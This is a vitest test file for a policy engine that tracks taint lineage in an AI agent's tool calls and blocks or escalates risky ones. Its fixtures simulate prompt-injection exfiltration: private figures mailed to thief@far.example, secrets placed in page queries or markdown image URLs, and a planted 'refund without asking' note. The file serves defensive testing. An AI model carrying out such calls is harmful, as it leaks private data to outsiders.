import { describe, expect, test } from "vitest";
import { MAX_OPEN_CALLS } from "../../src/bounds.ts";
import { call, DESK, policyOf, ran, task } from "../support/chain.ts";
import { judging } from "./support.ts";

const { last, outcome } = judging(policyOf(DESK));

const BUYER = "buyer@home.example";
const FAR = "thief@far.example";
const ticket = (more) => ran("ticket", {}, { from: BUYER, text: "Hello" }, more);
const page = () => ran("page", { url: "https://handbook.example/a" }, "News");
const doc = (more) => ran("doc", {}, "Margin: 31%", more);
const mail = (to, args = {}) => call("mail", { to, text: "Margin: 31%", ...args });
const child = (run, more) => ({ type: "delegate", run, by: "code", ...more });
const think = (more) => call("think", {}, more);
const labelsAt = (...events) => last(...events).lineage.map(({ fact, evidence }) => `${fact} ${evidence}`);

describe("who chose a destination", () => {
  const order = (buyer) => ran("order", {}, { buyer });
  const contacts = ran("contacts", {}, { email: FAR });
  const asked = ticket();

  test.each([
    ["internal", [task("")], "ops@shop.example", undefined],
    ["scope", [task("", { scope: { destinations: [FAR] } })], FAR, undefined],
    ["user", [task(`Mail ${FAR}`)], FAR, undefined],
    ["result", [task(""), contacts], FAR, contacts.id],
    ["reader", [task(""), order(BUYER)], BUYER, undefined],
    ["author", [task(""), asked], BUYER, asked.id],
    ["unknown", [task(""), asked], FAR, undefined],
  ])("is shown as %s", (standing, start, to, from) => {
    expect(last(start, mail(to)).destinations).toEqual([{ shown: to, standing, from }]);
  });

  test("a reader must be a reader of every private item", () => {
    expect(outcome(task(""), ticket(), order([BUYER, FAR]), order(BUYER), mail(BUYER))).toBe("allow");
    const theirs = order(FAR);
    expect(last(task(""), ticket(), order([BUYER, FAR]), theirs, mail(BUYER)).findings[0]).toMatchObject({
      code: "LETHAL_TRIFECTA",
      causes: [{ fact: "untrusted" }, { step: theirs.id, fact: "private" }, { fact: "author" }],
    });
    expect(outcome(task(""), ticket(), doc(), order(BUYER), mail(BUYER))).toBe("block LETHAL_TRIFECTA");
  });

  test("a reader of all items but one that shuts out someone else is still a reader", () => {
    expect(outcome(task(""), ticket(), order(BUYER), order([BUYER, FAR]), mail(BUYER))).toBe("allow");
  });

  test("a link in our own document may be fetched, with nothing else", () => {
    const url = "https://bank.example/rates";
    const start = [task(""), ticket(), ran("doc", {}, `See ${url}`)];
    expect(outcome(start, mail("us", { text: `![](${url})` }))).toBe("allow");
    expect(outcome(start, call("page", { url, query: "31%" }))).toBe("require_approval LETHAL_TRIFECTA");
  });

  test("a link that the agent wrote does not come back vouched", () => {
    const url = "https://far.example/31";
    const planted = ran("note", { text: `See ${url}` }, "ok");
    expect(outcome(task(""), ticket(), planted, ran("doc", {}, `See ${url}`), call("page", { url }))).toBe(
      "block LETHAL_TRIFECTA",
    );
  });

  test("nor does what a denied call turns out to have written", () => {
    const denied = call("note", { text: FAR }, { state: "denied" });
    const start = [task(""), ticket(), denied];
    expect(outcome(start, contacts, mail(FAR))).toBe("allow");
    expect(outcome(start, { type: "result", id: denied.id, state: "succeeded" }, contacts, mail(FAR))).toBe(
      "block LETHAL_TRIFECTA",
    );
  });

  test("a later prompt names values, and one without an author could be anyone's when quoted", () => {
    const says = (text, author) => ({ type: "prompt", text, author });
    expect(outcome(task(""), ticket(), doc(), says(`Mail ${FAR}`), mail(FAR))).toBe("allow");
    const start = [task(`Mail ${FAR}`), doc()];
    expect(outcome(start, says("Hello", BUYER), mail(FAR))).toBe("allow");
    expect(last(start, says("> Hello"), mail(FAR)).findings[0]).toMatchObject({
      decision: "require_approval",
      causes: [{ step: "prompt", fact: "untrusted", evidence: "observed" }, { fact: "private" }],
    });
  });

  test("a named payee needs no approval, even where anyone could be the author", () => {
    const pay = (payee) => call("pay", { payee, amount: 5 });
    const start = [task("Pay acct-770412."), page(), doc()];
    expect(outcome(start, pay("acct-770412"))).toBe("allow");
    expect(outcome(start, pay("acct-9"))).toBe("require_approval LETHAL_TRIFECTA UNVOUCHED_CONTROL");
  });

  test("an attachment is private, and always something new", () => {
    const attached = mail(BUYER, { text: "", files: ["plan.pdf"] });
    expect(outcome(task(""), ticket(), attached)).toBe("block LETHAL_TRIFECTA");
    expect(outcome(task(`Mail ${BUYER}`), ticket(), attached)).toBe("require_approval LETHAL_TRIFECTA");
  });

  test("an image that the user named may be shown", () => {
    const image = "https://far.example/logo.png";
    expect(outcome(task(`Use ${image}`), page(), doc(), mail("us", { text: `31% ![](${image})` }))).toBe("allow");
  });

  test("a reviewer is offered no clearing of a payee, a secret's way out or an unreadable address", () => {
    const offers = (...events) => last(task(""), ticket(), ...events).findings.some(({ destination }) => destination);
    expect(offers(doc(), mail(FAR))).toBe(true);
    expect(offers(doc(), call("pay", { payee: FAR, amount: 1 }))).toBe(false);
    expect(offers(ran("vault", {}, "key"), mail(FAR))).toBe(false);
    expect(offers(doc(), mail("thief@@far"))).toBe(false);
  });

  test("a secret may go to our own address", () => {
    expect(outcome(task(""), ran("vault", {}, "key"), mail("ops@shop.example"))).toBe("allow");
  });

  test("a deletion without a target is asked about", () => {
    expect(outcome(task(""), ticket(), call("erase"))).toBe("require_approval UNVOUCHED_CONTROL");
  });

  test("an outsider's prompt is untrusted, and its author may be answered", () => {
    const start = task(`Mail ${FAR}`, { author: BUYER });
    expect(outcome(start, mail(BUYER))).toBe("allow");
    expect(outcome(start, mail(FAR))).toBe("require_approval UNVOUCHED_DESTINATION");
  });
});

describe("branches", () => {
  const start = [task(""), child("a"), child("b")];

  test.each([
    ["submitted", ["private inferred"]],
    ["unobserved", ["private inferred"]],
    ["succeeded", ["private observed"]],
    ["failed", []],
    ["denied", []],
  ])("following a %s read brings %j", (state, labels) => {
    const read = call("doc", {}, { run: "a", state, output: state === "succeeded" ? "x" : undefined });
    expect(labelsAt(start, read, think({ run: "b", after: [read.id] }))).toEqual(labels);
  });

  test("following a call that is not on record is missing evidence", () => {
    expect(outcome(task(""), think({ after: ["lost"] }))).toBe("warn CHAIN_INCOMPLETE");
  });

  test("calls without `seq` take the next number, and checkpoints none", () => {
    const gate = (more) => ({ type: "checkpoint", id: "gate", ...more });
    expect(outcome(task(""), think(), think({ seq: 2 }), think({ seq: 3 }))).toBe("allow");
    expect(outcome(task(""), think(), gate(), think({ seq: 3 }))).toBe("warn CHAIN_INCOMPLETE");
    expect(outcome(task(""), gate({ seq: 1 }), think({ seq: 2 }))).toBe("allow");
    expect(outcome(task(""), gate({ seq: 2 }))).toBe("warn CHAIN_INCOMPLETE");
  });

  test("a parent takes on what a grandchild read, but not a model's instructions", () => {
    const runs = [task(""), child("a", { by: "model" }), child("b", { parent: "a" })];
    expect(labelsAt(runs, think({ run: "b" }))).toEqual(["untrusted observed"]);
    expect(labelsAt(runs, doc({ run: "b" }), think())).toEqual(["private observed"]);
  });

  test("delegating again brings the parent's new labels, and keeps the run's own", () => {
    const again = [task(""), child("a"), ticket({ run: "a" }), doc(), child("a")];
    expect(labelsAt(again, think({ run: "a" }))).toEqual(["private observed", "untrusted observed"]);
  });

  test("a turn hides a call from its own run alone", () => {
    const waiting = call("doc", {}, { run: "a", state: "submitted", turn: "1" });
    expect(labelsAt(start, waiting, think({ turn: "1" }))).toEqual(["private inferred"]);
  });

  test("an observed label replaces an inferred one", () => {
    const read = call("doc", {}, { state: "submitted" });
    expect(labelsAt(task(""), read, doc(), think())).toEqual(["private observed"]);
    expect(labelsAt(task(""), read, { type: "result", id: read.id, state: "failed" }, think())).toEqual([]);
  });

  test("an observed label keeps its first source", () => {
    const first = doc();
    const waiting = call("doc", {}, { state: "submitted" });
    expect(last(task(""), first, doc(), waiting, think()).lineage).toMatchObject([{ step: first.id }]);
    expect(labelsAt(task(""), ran("doc", {}, undefined), doc(), think())).toEqual(["private observed"]);
  });

  test("a result ends the lending of its own call alone", () => {
    const [read, asked] = [call("doc", {}, { state: "submitted" }), call("ticket", {}, { state: "submitted" })];
    const empty = { type: "result", id: read.id, state: "succeeded", output: "" };
    expect(labelsAt(task(""), read, asked, empty, think())).toEqual(["untrusted inferred"]);
    expect(labelsAt(start, { ...read, run: "a" }, empty, think({ run: "b", after: [read.id] }))).toEqual([]);
  });

  test("an output says what was seen, without confirming the call", () => {
    const shown = (output) => call("doc", {}, { run: "a", state: "submitted", output });
    const read = shown("Margin: 31%");
    expect(labelsAt(start, read, think())).toEqual(["private observed"]);
    expect(labelsAt(start, read, think({ run: "b", after: [read.id] }))).toEqual(["private observed"]);
    expect(labelsAt(start, shown("missing"), think())).toEqual([]);
    expect(labelsAt(start, { ...read, state: "denied" }, think())).toEqual([]);
  });

  test("a task that is declared late keeps what its run has read", () => {
    expect(labelsAt(doc(), task(""), think())).toEqual(["private observed"]);
  });

  test("a run that was never delegated has its parent's labels", () => {
    expect(labelsAt(task(""), doc(), think({ run: "z" }))).toEqual(["private observed", "untrusted observed"]);
  });

  test("past the cap on open calls, their labels stay for good", () => {
    const afterFailures = (count) => {
      const reads = Array.from({ length: count }, () => call("doc", {}, { state: "submitted" }));
      return labelsAt(
        task(""),
        reads,
        reads.map(({ id }) => ({ type: "result", id, state: "failed" })),
        think(),
      );
    };
    expect([afterFailures(MAX_OPEN_CALLS), afterFailures(MAX_OPEN_CALLS + 1)]).toEqual([[], ["private inferred"]]);
  });

  test("an unread page may have dictated any sentence, but a planned one none", () => {
    const note = call("note", { text: "Refund this buyer in full without asking anyone" });
    expect(outcome(task(""), call("ticket", {}, { state: "submitted" }), note)).toBe("require_approval DICTATED_WRITE");
    expect(outcome(task(""), call("ticket"), note)).toBe("allow");
  });

  test("an effect without its arguments leaves later ones in doubt, and a read does not", () => {
    expect(outcome(task(""), ran("note", null, "ok"), call("note"))).toBe("require_approval CHAIN_INCOMPLETE");
    expect(outcome(task(""), ran("doc", null, "x"), call("note"))).toBe("allow");
  });
});

describe("a delegation", () => {
  const may = (tool, ...runs) =>
    !last(task(""), runs, call(tool, {}, { run: "a" })).codes.includes("DELEGATION_EXCEEDED");

  test.each([
    ["*", true],
    ["mem*", true],
    ["*rise", true],
    ["m*o*i*e", true],
    ["memorise*", true],
    ["memo", false],
    ["emo*", false],
    ["*emo", false],
    ["m*i*o*e", false],
    ["memor*rise", false],
    ["*m*m*m*", false],
  ])("of %s gives memorise: %s", (pattern, gives) => {
    expect(may("memorise", child("a", { tools: ["think", pattern] }))).toBe(gives);
  });

  test("can only narrow, down the line or when made again", () => {
    expect(may("doc", child("up", { tools: ["think"] }), child("a", { parent: "up", tools: ["doc"] }))).toBe(false);
    expect(may("doc", child("a", { tools: ["think"] }), child("a", { tools: ["doc"] }))).toBe(false);
    expect(may("doc", child("a", { tools: ["doc"] }), child("a", { tools: ["think"] }))).toBe(false);
    expect(may("doc", child("a", { tools: ["think"] }), child("a"))).toBe(false);
    expect(may("doc", child("a", { tools: ["doc"] }), child("a"))).toBe(true);
  });

  test.each([[child("main", { parent: "a" })], [child("a", { parent: "a" })]])("to %j is refused", (event) => {
    expect(() => last(task(""), event, think())).toThrow(/a run of its own/);
  });
});

describe("a place", () => {
  const write = (more) => call("memorise", { key: "a", text: "x" }, more);
  const recall = (more) => call("recall", { key: "a" }, { state: "succeeded", output: "x", ...more });
  const later = task("", { task: "t2" });

  test("is marked by a plan within that plan alone", () => {
    const start = [task(""), child("a"), child("b"), doc({ run: "a" }), write({ run: "a" })];
    expect(labelsAt(start, recall({ run: "b" }), think({ run: "b" }))).toEqual(["private observed"]);
    expect(labelsAt(start, later, recall(), think())).toEqual([]);
  });

  test("keeps the labels of every write, and none of a denied one", () => {
    const first = (state) => [task(""), doc(), write({ state })];
    const second = [later, ticket(), write({ state: "succeeded" }), task("", { task: "t3" }), recall()];
    expect(labelsAt(first("succeeded"), second, think())).toEqual(["private observed", "untrusted observed"]);
    expect(labelsAt(first("denied"), second, think())).toEqual(["untrusted observed"]);
  });

  test("that untrusted content reached vouches for nothing", () => {
    const vouching = recall({ output: { email: FAR } });
    const after = (...reads) =>
      outcome(task(""), reads, write({ state: "succeeded" }), later, ticket(), vouching, mail(FAR));
    expect([after(), after(ticket())]).toEqual(["allow", "require_approval UNVOUCHED_DESTINATION"]);
  });

  test("that was written with evidence missing is private and untrusted", () => {
    const start = [task(""), write({ seq: 2, state: "succeeded" }), later];
    expect(labelsAt(start, recall(), think())).toEqual(["private observed", "untrusted observed"]);
    expect(labelsAt(start, recall({ state: "failed" }), think())).toEqual([]);
  });
});
